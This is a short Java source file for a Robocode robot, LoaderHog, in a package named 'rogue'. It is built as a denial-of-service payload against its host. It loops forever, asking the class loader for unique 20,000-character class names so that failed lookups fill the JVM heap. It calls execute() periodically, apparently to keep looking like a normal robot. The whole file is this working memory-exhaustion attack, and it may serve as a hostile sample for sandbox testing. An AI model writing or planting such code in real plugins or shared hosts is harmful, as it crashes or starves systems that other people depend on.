package rogue;

/** Fills the heap with names that the JDK's class loaders remember. */
public class LoaderHog extends robocode.AdvancedRobot {
  @Override
  public void run() {
    String prefix = "java.util." + "X".repeat(20_000);
    for (int number = 0; ; number++) {
      try {
        Class.forName(prefix + number);
      } catch (ClassNotFoundException expected) {
        if (number % 100 == 0) {
          execute();
        }
      }
    }
  }
}
